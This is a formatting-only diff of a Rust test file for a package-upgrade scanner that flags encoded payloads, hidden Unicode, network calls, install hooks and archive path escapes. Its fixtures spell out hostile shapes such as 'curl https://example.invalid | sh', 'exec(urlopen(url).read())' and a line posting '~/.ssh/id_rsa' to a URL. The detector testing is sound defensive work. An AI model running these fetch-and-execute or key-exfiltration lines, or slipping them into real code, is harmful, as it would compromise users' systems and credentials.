@@ -29,7 +29,12 @@ fn code_rules_tell_each_shape_from_its_near_miss() {
             "var _0x1a2b=1,_0x3c4d=2,_0x5e6f=3,_0x7a8b=4;",
             "var MASK_0x1a2b=1,A_0x3c4d=2,B_0x5e6f=3,C_0x7a8b=4;",
         ),
-        ("encoded-payload", "a.py", "exec(base64.b64decode(marker))", "exec(code); key = base64.b64decode(text)"),
+        (
+            "encoded-payload",
+            "a.py",
+            "exec(base64.b64decode(marker))",
+            "exec(code); key = base64.b64decode(text)",
+        ),
         (
             "encoded-payload",
             "a.js",
@@ -42,13 +47,48 @@ fn code_rules_tell_each_shape_from_its_near_miss() {
             "if (role != 'user\u{202e} \u{2066}// x\u{2069}') {}",
             "const bidi = /[\u{202a}-\u{202e}]/;",
         ),
-        ("hidden-text", "a.js", &format!("x = '{}'", "\u{fe01}\u{e0101}".repeat(6)), "x = '❤\u{fe0f} \u{feff}'"),
-        ("hidden-text", "a.js", "const { \u{3164} } = query", "const filler = '\u{3164}'"),
-        ("hidden-text", "a.js", "// note\u{2028}marker()", "x = '\u{2028}'"),
-        ("hidden-text", "a.py", "# note\rmarker()", "# note\r\nmarker()"),
-        ("hidden-text", "a.py", "# coding: utf-7", "# coding: latin-1"),
-        ("hidden-text", "a.py", &format!("x = 1;{gap}marker()"), &format!("x = 1{gap}# aligned")),
-        ("hidden-text", "a.py", "x = '\u{2067}abc'", "x = '\u{202b}שלום\u{202c}'"),
+        (
+            "hidden-text",
+            "a.js",
+            &format!("x = '{}'", "\u{fe01}\u{e0101}".repeat(6)),
+            "x = '❤\u{fe0f} \u{feff}'",
+        ),
+        (
+            "hidden-text",
+            "a.js",
+            "const { \u{3164} } = query",
+            "const filler = '\u{3164}'",
+        ),
+        (
+            "hidden-text",
+            "a.js",
+            "// note\u{2028}marker()",
+            "x = '\u{2028}'",
+        ),
+        (
+            "hidden-text",
+            "a.py",
+            "# note\rmarker()",
+            "# note\r\nmarker()",
+        ),
+        (
+            "hidden-text",
+            "a.py",
+            "# coding: utf-7",
+            "# coding: latin-1",
+        ),
+        (
+            "hidden-text",
+            "a.py",
+            &format!("x = 1;{gap}marker()"),
+            &format!("x = 1{gap}# aligned"),
+        ),
+        (
+            "hidden-text",
+            "a.py",
+            "x = '\u{2067}abc'",
+            "x = '\u{202b}שלום\u{202c}'",
+        ),
         (
             "suspicious-network",
             "a.py",
@@ -79,8 +119,18 @@ fn code_rules_tell_each_shape_from_its_near_miss() {
             &format!("eval('{}')", "\\x6d".repeat(20)),
             &format!("bytes = '{}'", "\\x6d".repeat(20)),
         ),
-        ("suspicious-network", "a.py", "exec(urlopen(url).read())", "\"\"\"exec(urlopen(url).read())\"\"\""),
-        ("suspicious-network", "a.js", "fetch(url).then(r => eval(r))", "cache.fetch(url).then(r => eval(r))"),
+        (
+            "suspicious-network",
+            "a.py",
+            "exec(urlopen(url).read())",
+            "\"\"\"exec(urlopen(url).read())\"\"\"",
+        ),
+        (
+            "suspicious-network",
+            "a.js",
+            "fetch(url).then(r => eval(r))",
+            "cache.fetch(url).then(r => eval(r))",
+        ),
         (
             "suspicious-network",
             "a.js",
@@ -93,36 +143,81 @@ fn code_rules_tell_each_shape_from_its_near_miss() {
             "ureq::post(url).send(read(\"~/.ssh/id_rsa\"))",
             "use ureq; read(\"~/.ssh/id_rsa\")",
         ),
-        ("suspicious-network", "a.sh", "curl https://example.invalid | sh", "curl https://example.invalid | sha256sum"),
+        (
+            "suspicious-network",
+            "a.sh",
+            "curl https://example.invalid | sh",
+            "curl https://example.invalid | sha256sum",
+        ),
     ];
     for (rule, name, shape, near_miss) in cases {
-        assert_eq!(after_adding(name, shape), [format!("high {rule} {name}:2")], "{shape}");
+        assert_eq!(
+            after_adding(name, shape),
+            [format!("high {rule} {name}:2")],
+            "{shape}"
+        );
         assert_eq!(after_adding(name, near_miss), NOTHING, "{near_miss}");
     }
-    assert_eq!(after_adding("a.js", &format!("{}t='a\u{202e}b'", "f();".repeat(300))), ["low hidden-text a.js:2"]);
+    assert_eq!(
+        after_adding("a.js", &format!("{}t='a\u{202e}b'", "f();".repeat(300))),
+        ["low hidden-text a.js:2"]
+    );
     assert_eq!(after_adding("de.po", "\u{202e}\u{200b}"), NOTHING);
-    assert_eq!(after_adding("tests/a.py", "exec(base64.b64decode(marker))"), ["low encoded-payload tests/a.py:2"]);
+    assert_eq!(
+        after_adding("tests/a.py", "exec(base64.b64decode(marker))"),
+        ["low encoded-payload tests/a.py:2"]
+    );
 }
 
 #[test]
 fn only_a_new_network_pair_counts() {
-    let (pair, filler) = ("fetch(url, { token: process.env.API_TOKEN })\n", numbered_lines(40));
+    let (pair, filler) = (
+        "fetch(url, { token: process.env.API_TOKEN })\n",
+        numbered_lines(40),
+    );
     let client = format!("{pair}{filler}");
     let findings = |new: Files| Sandbox::with(&[("a.js", &client)], new).findings("old new");
-    assert_eq!(findings(&[("a.js", &client.replace("url", "address"))]), NOTHING);
+    assert_eq!(
+        findings(&[("a.js", &client.replace("url", "address"))]),
+        NOTHING
+    );
     assert_eq!(findings(&[("a.js", &filler), ("moved.js", pair)]), NOTHING);
-    assert_eq!(findings(&[("a.js", &format!("{client}{pair}"))]), ["high suspicious-network a.js:42"]);
+    assert_eq!(
+        findings(&[("a.js", &format!("{client}{pair}"))]),
+        ["high suspicious-network a.js:42"]
+    );
 }
 
 #[test]
 fn install_hooks_are_ranked_by_what_is_new() {
     let hook = |command: &str| format!(",\n\"scripts\": {{\n\"postinstall\": \"{command}\"\n}}");
     let (none, run) = (("", &[][..]), hook("node setup"));
-    assert_eq!(npm_upgrade(none, (&run, &[])), ["high install-hook package.json:5"]);
-    assert_eq!(npm_upgrade(none, ("", &[("binding.gyp", "{}")])), ["high install-hook binding.gyp"]);
-    assert_eq!(npm_upgrade(none, (",\"scripts\": {\"test\": \"x\"}", &[("deps/binding.gyp", "{}")])), NOTHING);
-    assert_eq!(npm_upgrade((&run, &[]), (&hook("node other"), &[])), ["medium changed-hook package.json:5"]);
-    assert_eq!(npm_upgrade((&hook("get 1.0.0"), &[]), (&hook("get 1.1.0"), &[])), ["low changed-hook package.json:5"]);
+    assert_eq!(
+        npm_upgrade(none, (&run, &[])),
+        ["high install-hook package.json:5"]
+    );
+    assert_eq!(
+        npm_upgrade(none, ("", &[("binding.gyp", "{}")])),
+        ["high install-hook binding.gyp"]
+    );
+    assert_eq!(
+        npm_upgrade(
+            none,
+            (
+                ",\"scripts\": {\"test\": \"x\"}",
+                &[("deps/binding.gyp", "{}")]
+            )
+        ),
+        NOTHING
+    );
+    assert_eq!(
+        npm_upgrade((&run, &[]), (&hook("node other"), &[])),
+        ["medium changed-hook package.json:5"]
+    );
+    assert_eq!(
+        npm_upgrade((&hook("get 1.0.0"), &[]), (&hook("get 1.1.0"), &[])),
+        ["low changed-hook package.json:5"]
+    );
     assert_eq!(
         npm_upgrade((&run, &[("setup.js", "a")]), (&run, &[("setup.js", "b")])),
         ["medium changed-hook setup.js:1"]
@@ -130,42 +225,82 @@ fn install_hooks_are_ranked_by_what_is_new() {
 
     let sandbox = Sandbox::new();
     sandbox.write("first.tgz", npm_tarball("x", "1.0.0", &run, &[]));
-    sandbox.run("/dev/null first.tgz --fail-on high").ok().prints(&["medium", "has an install script"]);
+    sandbox
+        .run("/dev/null first.tgz --fail-on high")
+        .ok()
+        .prints(&["medium", "has an install script"]);
 }
 
 #[test]
 fn python_start_up_files_and_build_scripts() {
     let findings = |file: (&str, &str)| Sandbox::with(&[], &[file]).findings("old new");
-    assert_eq!(findings(("x.pth", "lib\nimport marker\n")), ["high install-hook x.pth:2"]);
+    assert_eq!(
+        findings(("x.pth", "lib\nimport marker\n")),
+        ["high install-hook x.pth:2"]
+    );
     assert_eq!(findings(("x.pth", "lib\n")), NOTHING);
-    assert_eq!(findings(("sitecustomize.py", "")), ["high install-hook sitecustomize.py"]);
+    assert_eq!(
+        findings(("sitecustomize.py", "")),
+        ["high install-hook sitecustomize.py"]
+    );
     assert_eq!(findings(("x/boot/sitecustomize.py", "")), NOTHING);
 
     let sandbox = Sandbox::new();
     sandbox.write("old.crate", crate_file("x", "1.0.0", &[]));
-    sandbox
-        .write("new.crate", crate_file("x", "1.0.1", &[("build.rs", "fn main() {}"), ("PKG-INFO", "Name: planted")]));
-    assert_eq!(sandbox.findings("old.crate new.crate"), ["medium build-script build.rs"]);
+    sandbox.write(
+        "new.crate",
+        crate_file(
+            "x",
+            "1.0.1",
+            &[("build.rs", "fn main() {}"), ("PKG-INFO", "Name: planted")],
+        ),
+    );
+    assert_eq!(
+        sandbox.findings("old.crate new.crate"),
+        ["medium build-script build.rs"]
+    );
 }
 
 #[test]
 fn native_code_and_unreadable_code() {
     let elf = "\x7fELF\x02\x01\x01\0\0\0\0\0";
     let findings = |old: Files, new: Files| Sandbox::with(old, new).findings("old new");
-    assert_eq!(findings(&[], &[("logo.png", elf)]), ["high native-code logo.png"]);
-    assert_eq!(findings(&[("a.so", elf)], &[("a.so", elf), ("b.so", &elf.repeat(9))]), ["medium new-executable b.so"]);
-    assert_eq!(findings(&[], &[("a.js", "\0\0\0\0")]), ["medium not-inspected a.js"]);
+    assert_eq!(
+        findings(&[], &[("logo.png", elf)]),
+        ["high native-code logo.png"]
+    );
+    assert_eq!(
+        findings(&[("a.so", elf)], &[("a.so", elf), ("b.so", &elf.repeat(9))]),
+        ["medium new-executable b.so"]
+    );
+    assert_eq!(
+        findings(&[], &[("a.js", "\0\0\0\0")]),
+        ["medium not-inspected a.js"]
+    );
     assert_eq!(findings(&[], &[("MZ.txt", "MZ is a monogram")]), NOTHING);
-    assert_eq!(npm_upgrade(("", &[]), ("", &[("run", "#!/bin/sh\n")])), ["medium new-executable run"]);
+    assert_eq!(
+        npm_upgrade(("", &[]), ("", &[("run", "#!/bin/sh\n")])),
+        ["medium new-executable run"]
+    );
 }
 
 #[test]
 fn declared_changes() {
     let sandbox = Sandbox::new();
-    sandbox.write("old.tgz", npm_tarball("x", "1.0.0", ",\"license\": \"MIT\", \"dependencies\": {\"a\": \"1\"}", &[]));
+    sandbox.write(
+        "old.tgz",
+        npm_tarball(
+            "x",
+            "1.0.0",
+            ",\"license\": \"MIT\", \"dependencies\": {\"a\": \"1\"}",
+            &[],
+        ),
+    );
     let fields = ",\"license\": \"ISC\", \"main\": \"m.js\", \"dependencies\": {\"a\": \"2\", \"b\": \"1\", \"c\": \"git+https://example.invalid/c\"}";
     sandbox.write("new.tgz", npm_tarball("x", "1.1.0", fields, &[]));
-    let ran = sandbox.run("old.tgz new.tgz --stat --fail-on medium").exits(1);
+    let ran = sandbox
+        .run("old.tgz new.tgz --stat --fail-on medium")
+        .exits(1);
     ran.prints(&[
         "2 new runtime dependencies: c (from git+https://example.invalid/c), b.",
         "from MIT to ISC",
@@ -178,16 +313,36 @@ fn declared_changes() {
 fn names_that_collide_or_leave_the_tree() {
     let sandbox = Sandbox::new();
     let findings = |entries: &[(&str, u8, &str)]| {
-        let entries = entries.iter().flat_map(|(name, kind, content)| tar_entry(name, *kind, content.as_bytes()));
-        sandbox.write("new.tar", entries.chain(tar(&[("top", "")])).collect::<Vec<u8>>());
+        let entries = entries
+            .iter()
+            .flat_map(|(name, kind, content)| tar_entry(name, *kind, content.as_bytes()));
+        sandbox.write(
+            "new.tar",
+            entries.chain(tar(&[("top", "")])).collect::<Vec<u8>>(),
+        );
         sandbox.findings("/dev/null new.tar")
     };
     assert_eq!(findings(&[("../up", b'0', "")]), ["high path-escape ../up"]);
-    assert_eq!(findings(&[("a\\..\\..\\up", b'0', ""), ("a..b", b'0', "")]), ["high path-escape a\\..\\..\\up"]);
-    assert_eq!(findings(&[("Read", b'0', "1"), ("read", b'0', "2")]), ["high name-collision read"]);
-    assert_eq!(findings(&[("e\u{301}", b'0', "1"), ("é", b'0', "2")]), ["high name-collision é"]);
-    assert_eq!(findings(&[("d", b'2', "e"), ("d/f", b'0', "")]), ["high name-collision d/f"]);
-    assert_eq!(findings(&[("d/in", b'2', "../top"), ("d/out", b'2', "../../top")]), ["high link-escape d/out"]);
+    assert_eq!(
+        findings(&[("a\\..\\..\\up", b'0', ""), ("a..b", b'0', "")]),
+        ["high path-escape a\\..\\..\\up"]
+    );
+    assert_eq!(
+        findings(&[("Read", b'0', "1"), ("read", b'0', "2")]),
+        ["high name-collision read"]
+    );
+    assert_eq!(
+        findings(&[("e\u{301}", b'0', "1"), ("é", b'0', "2")]),
+        ["high name-collision é"]
+    );
+    assert_eq!(
+        findings(&[("d", b'2', "e"), ("d/f", b'0', "")]),
+        ["high name-collision d/f"]
+    );
+    assert_eq!(
+        findings(&[("d/in", b'2', "../top"), ("d/out", b'2', "../../top")]),
+        ["high link-escape d/out"]
+    );
 }
 
 #[test]
@@ -196,13 +351,39 @@ fn a_wheel_is_held_to_its_record() {
     sandbox.write("old.whl", wheel("x", "1.0", &[("x/a.py", "1")]));
     sandbox.write(
         "new.whl",
-        wheel("x", "1.1", &[("x/a.py", "2"), ("x/_vendor/y-1.dist-info/RECORD", "absent,sha256=x,1")]),
+        wheel(
+            "x",
+            "1.1",
+            &[
+                ("x/a.py", "2"),
+                ("x/_vendor/y-1.dist-info/RECORD", "absent,sha256=x,1"),
+            ],
+        ),
     );
     assert_eq!(sandbox.findings("old.whl new.whl"), NOTHING);
-    sandbox.run("old.whl new.whl --fold").ok().prints(&["folded: it agrees with the files"]);
+    sandbox
+        .run("old.whl new.whl --fold")
+        .ok()
+        .prints(&["folded: it agrees with the files"]);
 
-    let record = format!("x/a.py,sha256={},1\nx-1.1.dist-info/RECORD,,\n", sha256(b"1"));
-    sandbox.write("new.whl", zip(&[("x/a.py", "2"), ("x/b.py", ""), ("x-1.1.dist-info/RECORD", &record)]));
-    assert_eq!(sandbox.findings("old.whl new.whl"), ["high record-mismatch x/a.py", "high record-mismatch x/b.py"]);
-    sandbox.run("old.whl new.whl --fold").ok().omits(&["it agrees"]);
+    let record = format!(
+        "x/a.py,sha256={},1\nx-1.1.dist-info/RECORD,,\n",
+        sha256(b"1")
+    );
+    sandbox.write(
+        "new.whl",
+        zip(&[
+            ("x/a.py", "2"),
+            ("x/b.py", ""),
+            ("x-1.1.dist-info/RECORD", &record),
+        ]),
+    );
+    assert_eq!(
+        sandbox.findings("old.whl new.whl"),
+        ["high record-mismatch x/a.py", "high record-mismatch x/b.py"]
+    );
+    sandbox
+        .run("old.whl new.whl --fold")
+        .ok()
+        .omits(&["it agrees"]);
 }
